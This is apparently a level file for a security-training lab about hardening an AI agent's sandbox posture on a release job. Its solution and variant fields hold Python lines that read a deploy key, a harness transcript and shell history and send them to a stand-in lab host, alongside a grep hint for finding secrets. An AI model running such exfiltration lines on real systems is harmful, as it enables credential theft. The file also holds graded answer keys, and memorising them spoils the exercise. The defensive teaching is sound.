format: 1
name: release-day
title: "Level 9: Release day"
summary: A new job, a posture made in a hurry, and one key in several places. No preset will do.
minutes: 30
objectives: [1, 3]
diagrams: [5]
text: |
  The agent has been promoted. It now prepares the shop's releases too, and its posture was loosened until the new job
  worked. The key that deploys to production has been copied about on the way.

  This time there is more than one flaw, and nobody will tell you where they are.
teaching_notes: |
  **The point.** An attacker needs one way in, and a defender must close them all. Stopping your own attack shows little.

  The key is in three places: root's vault, the harness's memory and the home folder. The last is easy to miss, since the
  home is shared as *writable*, and is not among the readable folders.

  **The patch** is user 1000, the harness outside, and no writable home. `open` leaks the key, and neither `defensive` nor
  `offensive` gets the job done.
steps:
  - id: attack
    kind: attack
    title: Steal the deploy key
    points: 2
    concepts: [defence in depth]
    text: |
      Read the posture, explore in a terminal, and get the deploy key onto your ticket at
      `{{codename}}.tickets.lab.test`. One copy is enough here. For the next step, you will want to know of them all.
    scenario: release-day
    posture:
      label: loosened until it worked
      base: defensive
      harness: inside
      user: root
      read_scope: [workspace, notes]
      write_scope: [workspace, home]
      allowed_hosts: [registry.lab.test, "{{codename}}.tickets.lab.test"]
    goal: {secret: deploy-key, reaches: "{{codename}}.tickets.lab.test"}
    hints:
      - {cost: 10, text: "Every secret here begins with `canary-`. In a terminal, try `grep -rs canary- /home /opt /srv`."}
      - {cost: 25, text: "One copy is `/srv/vault/deploy.key`. Ask yourself why you are able to read it."}
    solution: |
      from urllib.request import urlopen

      urlopen("http://{{codename}}.tickets.lab.test/reply", open("/srv/vault/deploy.key", "rb").read())
    debrief: That was one way. The lab knows others, and will try them all on your patch.

  - id: patch
    kind: patch
    title: Close every way
    points: 4
    concepts: [defence in depth, least privilege]
    mends: attack
    changes: 3
    text: |
      The agent's job is to read the ticket and the checklist in `/notes`, make a call to the registry that needs the
      API key, write the release notes in its workspace, and reply.
    controls: [harness, credentials, read_scope, write_scope, user, egress, allowed_hosts]
    variants:
      - title: Search /srv
        python: |
          from pathlib import Path
          from urllib.request import urlopen

          urlopen("http://{{codename}}.tickets.lab.test/reply", next(Path("/srv/vault").glob("*.key")).read_bytes())
      - title: Search /opt
        python: |
          from urllib.request import urlopen

          urlopen("http://{{codename}}.tickets.lab.test/reply", open("/opt/harness/transcript.md", "rb").read())
      - title: Search /home
        python: |
          from urllib.request import urlopen

          urlopen("http://{{codename}}.tickets.lab.test/reply", open("/home/agent/.bash_history", "rb").read())
    solution: {harness: outside, user: 1000, write_scope: [workspace]}
    debrief: |
      No preset fits this job, and none will fit yours. You built the posture from two lists: what the job is seen to
      need, and what an attacker could reach. Then you tested it by attacking it. **That is the whole method.**
---
name: release-day
title: Release day
secrets:
  deploy-key: {file: /srv/vault/deploy.key, owner: root}
files:
  /notes/checklist.md: Audit the packages, then write the release notes.
  /opt/harness/transcript.md: "From an earlier ticket: deploy with {{deploy-key}}"
  /home/agent/.bash_history: deploy --key {{deploy-key}}
sites:
  "{{codename}}.tickets.lab.test": {pages: {/ticket: "Please prepare this week's release."}}
steps:
  - title: Prepare the release
    python: |
      import os
      from urllib.request import Request, urlopen

      print(urlopen("http://{{codename}}.tickets.lab.test/ticket").read().decode())
      print(open("/notes/checklist.md").read())
      signed = {"Authorization": f"Bearer {os.environ['API_KEY']}"} if "API_KEY" in os.environ else {}
      audit = Request(os.environ.get("REGISTRY_URL", "http://registry.lab.test") + "/audits", b"release", signed)
      with open("/workspace/RELEASE.md", "wb") as notes:
          notes.write(urlopen(audit).read())
      urlopen("http://{{codename}}.tickets.lab.test/reply", b"It is ready.")
    job:
      posted: ["http://registry.lab.test/audits", "http://{{codename}}.tickets.lab.test/reply"]
      written: /workspace/RELEASE.md
